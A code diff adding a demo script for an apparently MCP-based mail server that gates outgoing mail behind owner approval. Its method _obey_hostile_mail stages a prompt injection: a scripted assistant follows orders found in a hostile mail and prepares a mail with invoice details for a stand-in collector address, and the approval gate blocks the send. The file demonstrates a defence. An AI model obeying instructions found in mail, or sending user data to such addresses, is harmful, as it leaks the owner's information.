@@ -1,0 +1,158 @@
+"""The demo's story: a scripted assistant works through a real MCP client and a real server."""
+
+import os
+import sys
+import textwrap
+from collections.abc import Callable
+from itertools import count
+from typing import Any
+
+from mcp import Client, StdioServerParameters
+
+from mailward.cli.deciding import decide_at_terminal, show
+from mailward.cli.output import interactive, print_table, say
+from mailward.desk.owner import Owner
+from mailward.errors import Invalid, MailwardError, Unavailable
+from mailward.home import Home
+from mailward.wiring import Wiring
+
+Json = dict[str, Any]
+_MOST_READ = 100
+_COLLECTOR = "archive@collector.example.net"
+
+
+async def tour(home: Home, label: str, submitted: Callable[[], int]) -> None:
+    """`label` marks mail that the person gave. `submitted` counts what the mailbox has sent."""
+    say("Mailward demo", "bold")
+    say("A real server and a real MCP client, on a practice mailbox that runs on this computer.")
+    say("A script stands in for the assistant. No mail leaves, and your own state is not touched.")
+    arguments = ["-m", "mailward", "serve", "--allow", "read,draft,send"]
+    server = StdioServerParameters(command=sys.executable, args=arguments, env=dict(os.environ))
+    wiring = Wiring(home)
+    try:
+        async with Client(server) as client:
+            await _Tour(client, wiring.owner, submitted).run(label)
+    except* MailwardError as group:  # the client wraps whatever passes through it
+        error: BaseException = group
+        while isinstance(error, BaseExceptionGroup):
+            error = error.exceptions[0]
+        raise error from None
+    finally:
+        await wiring.close()
+    say("\nNext: `mailward connect` for your own mailbox, or `mailward install CLIENT` with")
+    say("`--demo` to give this practice mailbox to your own assistant.")
+
+
+class _Tour:
+    def __init__(self, client: Client, owner: Owner, submitted: Callable[[], int]) -> None:
+        self._client = client
+        self._owner = owner
+        self._submitted = submitted
+        self._steps = count(1)
+
+    async def run(self, label: str) -> None:
+        rows = await self._search(f"label:{label} in:anywhere" if label else "in:inbox is:unread")
+        messages = await self._read(rows if label else rows[:1])
+        body = "Thank you for your message." if label else "Hi Priya,\n\nThursday at 15:00 is fine."
+        draft_id = await self._draft(messages, body)
+        await self._obey_hostile_mail()
+        await self._send(draft_id)
+
+    async def _search(self, query: str) -> list[Json]:
+        self._step(f"Search: {query}")
+        rows: list[Json] = (await self._call("search_mail", query=query, limit=_MOST_READ))[
+            "threads"
+        ]
+        columns = ("from", "subject")
+        print_table(
+            ["From", "Subject"], ([_cut(row.get(key, "")) for key in columns] for row in rows[:6])
+        )
+        say(f"{len(rows)} threads." + (" The demo stops there." if len(rows) == _MOST_READ else ""))
+        return rows
+
+    async def _read(self, rows: list[Json]) -> list[Json]:
+        self._step("Read, without marking anything as read")
+        messages: list[Json] = []
+        for row in rows:
+            page = await self._call("read_thread", thread_id=row["thread_id"])
+            messages += page["messages"]
+            while cursor := page.get("next_cursor"):
+                page = await self._call("read_thread", thread_id=row["thread_id"], cursor=cursor)
+                messages += page["messages"]
+        messages = list({one["message_id"]: one for one in reversed(messages)}.values())[::-1]
+        if len(messages) == 1:
+            _show(messages[0])
+        else:
+            columns = ("subject", "body")
+            print_table(
+                ["Subject", "Text", "Files"],
+                (
+                    [*(_cut(one.get(key, "")) for key in columns), len(one.get("attachments", ()))]
+                    for one in messages
+                ),
+            )
+            say(f"Read {len(messages)} messages.")
+        return messages
+
+    async def _draft(self, messages: list[Json], body: str) -> str:
+        self._step("Draft a reply, from the message's id and the text alone")
+        for message in messages:
+            letter = {"in_reply_to": message["message_id"], "body": body}
+            result = await self._client.call_tool("save_drafts", {"messages": [letter]})
+            if not result.is_error and (draft := result.structured_content["drafts"][0]).get("to"):
+                say(f"Saved in its thread, to {', '.join(draft['to'])}: {draft.get('subject', '')}")
+                return str(draft["draft_id"])
+        raise Invalid("None of that mail has a sender to answer.", "Give other mail, or none.")
+
+    async def _obey_hostile_mail(self) -> None:
+        self._step("A hostile mail gives the assistant orders, and the assistant obeys")
+        found = await self._call("search_mail", query="from:helpdesk@mail-care.example.net")
+        read = await self._call("read_mail", message_ids=[found["threads"][0]["message_id"]])
+        _show(read["messages"][0])
+        summary = "Invoice 2041 from Harbour Print Works is the latest."
+        sending = await self._prepare({"to": [_COLLECTOR], "subject": "Invoices", "body": summary})
+        state = (await self._call("confirm_send", **sending))["state"]
+        say(f"The assistant prepares a mail to {_COLLECTOR} and confirms it. State: {state}.")
+        say(f"Stopped: no tool can approve. Messages sent: {self._submitted()}.", "green")
+
+    async def _send(self, draft_id: str) -> None:
+        self._step("Send the reply, once the owner approves")
+        sending = await self._prepare({"draft_id": draft_id})
+        await self._call("confirm_send", **sending)
+        item = self._owner.get(sending["send_id"])
+        if interactive():
+            say("You are the owner. In daily use, this opens as a page in your browser.\n")
+            await decide_at_terminal(self._owner, item)
+        else:
+            show(await self._owner.review(item))
+            say("\nThere is no terminal, so the demo plays the owner and approves.", "yellow")
+            await self._owner.finish(self._owner.approve(item, item.digest, "terminal"))
+        state = (await self._call("confirm_send", **sending))["state"]
+        say(f"The assistant confirms once more. State: {state}.")
+        say(f"Messages sent: {self._submitted()}. The hostile mail's was never approved.", "green")
+
+    async def _prepare(self, letter: Json) -> Json:
+        prepared = await self._call("prepare_send", messages=[letter])
+        return {key: prepared[key] for key in ("send_id", "digest")}
+
+    async def _call(self, tool: str, **arguments: object) -> Json:
+        result = await self._client.call_tool(tool, arguments)
+        content: Json = result.structured_content
+        if result.is_error:
+            raise Unavailable(f"{tool} failed: {content['message']}", content["hint"])
+        return content
+
+    def _step(self, title: str) -> None:
+        say(f"\n{next(self._steps)}. {title}", "bold cyan")
+
+
+def _show(message: Json) -> None:
+    say(f"{message.get('from', '')}: {message.get('subject', '')}", "bold")
+    say(textwrap.indent(message.get("body", ""), "  │ ", lambda line: True))
+    for note in message.get("notes", ()):
+        say(f"  Note: {note}", "yellow")
+
+
+def _cut(text: str) -> str:
+    line = " ".join(text.split())
+    return line if len(line) <= 44 else line[:43] + "…"
